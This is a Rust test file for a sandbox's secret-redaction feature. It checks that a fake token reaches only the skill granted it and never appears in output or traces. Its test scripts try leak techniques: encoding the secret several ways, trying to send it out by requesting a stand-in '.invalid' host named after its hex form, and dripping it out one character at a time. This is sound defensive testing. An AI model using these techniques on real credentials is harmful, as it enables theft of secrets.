//! Secrets reach one skill, and nothing that it prints.

use serde_json::json;

use crate::world::{World, each};

const SECRET: &str = "fake-Token/4f9+c2=a7";

fn world_with_secret() -> World {
    let mut world = World::new();
    world.set_env("FORMS_TOKEN", SECRET);
    world
        .skill("a", "")
        .skill("b", "")
        .policy("scripts: { enabled: true }\nskills: { a: { path: skills/a, secrets: [FORMS_TOKEN] } }")
        .approve();
    world
}

#[test]
fn a_secret_reaches_its_skill_alone() {
    let world = world_with_secret();
    let script = "printf %s \"$FORMS_TOKEN\" > seen; env";
    world
        .run("x.sh", script, "--workspace work")
        .says("FORMS_TOKEN=[REDACTED:FORMS_TOKEN]")
        .never_says(SECRET);
    assert_eq!(world.read("work/seen"), SECRET);
    world
        .write("skills/b/scripts/x.sh", script)
        .cli("run skills b scripts/x.sh --workspace work")
        .exits(0)
        .never_says("FORMS_TOKEN");
    assert_eq!(world.read("work/seen"), "");
    world.cli(&format!("sandbox ./{SECRET}")).exits(126).never_says(SECRET);
    world.cli("sandbox env").exits(0).never_says("FORMS_TOKEN");
}

#[test]
fn a_failure_names_a_granted_secret_that_is_not_set() {
    let world = world_with_secret();
    let hints = |script: &str| world.run("x.sh", script, "--json").json()["hints"].clone();
    assert_eq!(hints("exit 1"), json!([]));
    world
        .policy("scripts: { enabled: true }\nskills: { a: { path: skills/a, secrets: [OTHER_TOKEN] } }")
        .approve();
    let failed = hints("exit 1");
    assert_eq!([each(&failed, "kind"), each(&failed, "target")], [["unset"], ["OTHER_TOKEN"]]);
    assert_eq!(hints("exit 0"), json!([]));
}

#[test]
fn its_encodings_are_redacted_from_output_results_and_traces() {
    let script = "import base64, os, sys, urllib.parse as p, urllib.request as u
s = os.environ['FORMS_TOKEN']; b = s.encode()
forms = [s, b.hex(), base64.b64encode(b).decode().rstrip('='), base64.urlsafe_b64encode(b).decode().rstrip('='), p.quote(s), p.quote_plus(s)]
print(*forms, sep='\\n'); print(*forms, file=sys.stderr)
for attempt in lambda: u.urlopen(f'http://{b.hex()}.invalid/'), lambda: open('/usr/bin/' + b.hex(), 'x'):
    try: attempt()
    except OSError: pass";
    let world = world_with_secret();
    let script = script.replace("/usr/bin/", &format!("{}/", world.absolute("../outside")));
    let redacted = [
        world.run("x.py", &script, "--json --trace"),
        world.cli("sandbox --trace --skill skills/a python3 scripts/x.py"),
    ];

    let plain = world.policy("").approve().run("x.py", &script, "--allow-env FORMS_TOKEN");
    assert_eq!(plain.stdout.lines().count(), 6);
    for ran in redacted {
        ran.says("[REDACTED:FORMS_TOKEN].invalid:80").says("outside/[REDACTED:FORMS_TOKEN]");
        for form in plain.stdout.lines() {
            ran.never_says(form);
        }
    }
}

#[test]
fn a_secret_that_is_cut_or_dripped_does_not_show() {
    let world = world_with_secret();
    let drip =
        "for ((i = 0; i < ${#FORMS_TOKEN}; i++)); do printf %s \"${FORMS_TOKEN:i:1}\"; sleep 0.01; done";
    world.cli_with("sandbox --skill skills/a bash -c", &[drip]).prints("[REDACTED:FORMS_TOKEN]");
    world
        .write("short.yaml", "scripts: { maxOutputBytes: 16 }")
        .run("x.sh", "echo \"is $FORMS_TOKEN\"", "--policy short.yaml")
        .prints("is ");
}
